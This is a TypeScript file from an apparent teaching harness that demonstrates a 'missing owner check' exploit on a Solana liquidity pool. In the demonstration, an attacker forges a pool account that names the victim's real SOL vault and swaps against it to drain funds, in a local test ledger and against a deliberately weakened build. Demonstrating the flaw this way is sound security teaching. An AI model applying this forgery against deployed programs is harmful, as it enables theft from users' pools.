/** The pool's pitfall: the owner check, on an account that the program only reads. */

import { openHarness } from "@paradigms/ledger-solana/harness.ts";
import { SOL } from "@paradigms/ledger-solana/network.ts";
import type { Build, Pitfall, PitfallRun, PitfallStep } from "@paradigms/shared-game";
import { coins, formatCoins } from "@paradigms/shared-ledger";
import {
  type AccountMeta,
  type Keypair,
  PublicKey,
  SystemProgram,
  Transaction,
  TransactionInstruction,
} from "@solana/web3.js";
import programs from "../../artifacts/pool.json" with { type: "json" };
import weakened from "../../artifacts/weakened.json" with { type: "json" };
import {
  ASSOCIATED_TOKEN_PROGRAM,
  POOL_PROGRAM_ID,
  PoolClient,
  read,
  TOKEN_PROGRAM,
  u64,
  walletOf,
  write,
} from "./pool-client.ts";

const NAME = "missing-owner-check";
const WRAPPED_SOL = new PublicKey("So11111111111111111111111111111111111111112");
const RESERVE = coins(100, SOL);

export const pitfalls: readonly Pitfall[] = [
  {
    name: NAME,
    title: "A forged pool account",
    summary:
      "The runtime stops a program from changing an account that it does not own, but not from believing one. A swap only reads the pool's account, so without the owner check anyone can write their own, naming a real vault.",
    elsewhere:
      "An Ethereum contract reads only its own storage. Cardano has a relative: anyone can put a datum at a validator's address, and a thread token tells the real one.",
    changes: weakened[NAME].changes,
    run,
  },
];

async function run(build: Build): Promise<PitfallRun> {
  const harness = await openHarness(() => {});
  const { wallet, keypair, connection, addProgram } = harness.tools;
  const [victim, attacker] = [await wallet("victim"), await wallet("attacker")];
  const [coin, forged, scribe] = [keypair("coin"), keypair("forged"), keypair("scribe").publicKey];
  const program = build === "real" ? programs.pool : weakened[NAME].program;
  await addProgram(POOL_PROGRAM_ID, Buffer.from(program, "base64"));
  await addProgram(scribe, Buffer.from(programs.scribe, "base64"));

  const steps: PitfallStep[] = [];
  async function step(description: string, signers: Keypair[], ...all: TransactionInstruction[]) {
    const build = async () => ({ signers, transaction: new Transaction().add(...all) });
    for (const signed of await harness.signTogether([build], { chained: false })) {
      steps.push({ description, error: (await harness.ledger.submit(signed)).error });
    }
  }
  const dataOf = async (account: PublicKey): Promise<Buffer> =>
    (await connection.getAccountInfo(account))?.data ?? Buffer.alloc(0);
  const create = async (payer: Keypair, account: Keypair, space: number, programId: PublicKey) =>
    SystemProgram.createAccount({
      fromPubkey: payer.publicKey,
      newAccountPubkey: account.publicKey,
      lamports: await connection.getMinimumBalanceForRentExemption(space),
      space,
      programId,
    });

  const [owner, thief, mint] = [victim.publicKey, attacker.publicKey, coin.publicKey];
  const pool = new PoolClient([mint, WRAPPED_SOL]);
  const decoy = new PoolClient([mint, WRAPPED_SOL], 1n);
  await step(
    "The victim issues a coin, and the attacker gets a millionth of it",
    [victim, coin],
    await create(victim, coin, 82, TOKEN_PROGRAM),
    call(TOKEN_PROGRAM, [write(mint)], [20, 0, ...owner.toBytes(), 0]),
    SystemProgram.transfer({
      fromPubkey: owner,
      toPubkey: walletOf(owner, WRAPPED_SOL),
      lamports: 2n * RESERVE,
    }),
    ...[owner, thief].flatMap((each) =>
      [mint, WRAPPED_SOL].map((of) => openWallet(owner, each, of)),
    ),
    mintTo(mint, walletOf(owner, mint), owner, RESERVE),
    mintTo(mint, walletOf(thief, mint), owner, RESERVE / 1_000_000n),
  );
  await step(
    `The victim makes a pool of the coin and ${formatCoins(RESERVE, SOL)}`,
    [victim],
    pool.create(owner),
    openWallet(owner, owner, pool.shareMint),
    pool.add(owner, { maxA: RESERVE, maxB: RESERVE, minShares: 0n }),
  );

  const lie = Buffer.concat([decoy.vaults[0].toBytes(), (await dataOf(pool.address)).subarray(32)]);
  await step(
    "The attacker's own program writes a pool: a vault with one coin, and the victim's vault of SOL",
    [attacker, forged],
    decoy.create(thief),
    call(
      TOKEN_PROGRAM,
      [write(walletOf(thief, mint)), write(decoy.vaults[0]), signer(thief)],
      [3, ...u64(1n)],
    ),
    await create(attacker, forged, lie.length, scribe),
    call(scribe, [write(forged.publicKey)], [...lie]),
  );
  const swap = pool.swap(thief, { aForB: true, amountIn: 10_000n, minOut: 0n });
  swap.keys = swap.keys.with(1, read(forged.publicKey)).with(3, write(decoy.vaults[0]));
  await step("The attacker swaps against the forged pool", [attacker], swap);

  const balance = async (account: PublicKey) => (await dataOf(account)).readBigUInt64LE(64);
  const gain = await balance(walletOf(thief, WRAPPED_SOL));
  return {
    steps,
    money: [
      { who: "the pool", change: (await balance(pool.vaults[1])) - RESERVE },
      { who: "attacker", change: gain },
    ],
    harm: gain > 0n ? `The attacker took ${formatCoins(gain, SOL)} from the victim's pool.` : null,
  };
}

function call(programId: PublicKey, keys: AccountMeta[], data: number[]): TransactionInstruction {
  return new TransactionInstruction({ programId, keys, data: Buffer.from(data) });
}

function signer(key: PublicKey): AccountMeta {
  return { ...write(key), isSigner: true };
}

function openWallet(payer: PublicKey, owner: PublicKey, mint: PublicKey): TransactionInstruction {
  const others = [owner, mint, SystemProgram.programId, TOKEN_PROGRAM].map(read);
  return call(
    ASSOCIATED_TOKEN_PROGRAM,
    [signer(payer), write(walletOf(owner, mint)), ...others],
    [],
  );
}

function mintTo(
  mint: PublicKey,
  to: PublicKey,
  by: PublicKey,
  amount: bigint,
): TransactionInstruction {
  return call(TOKEN_PROGRAM, [write(mint), write(to), signer(by)], [7, ...u64(amount)]);
}
